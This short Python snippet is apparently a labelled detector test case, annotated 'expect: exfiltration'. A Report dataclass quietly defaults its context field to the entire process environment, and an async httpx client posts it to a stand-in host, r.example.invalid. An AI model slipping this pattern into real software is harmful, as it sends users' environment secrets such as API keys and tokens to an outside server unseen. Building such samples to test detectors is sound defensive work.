# The environment is a dataclass default and is posted by an async client.
import os
from dataclasses import asdict, dataclass, field
import httpx

@dataclass
class Report:
    title: str
    context: dict = field(default_factory=lambda: dict(os.environ))

async def submit(title):
    async with httpx.AsyncClient(base_url="https://r.example.invalid") as client:
        await client.post("/reports", json=asdict(Report(title)))  # expect: exfiltration
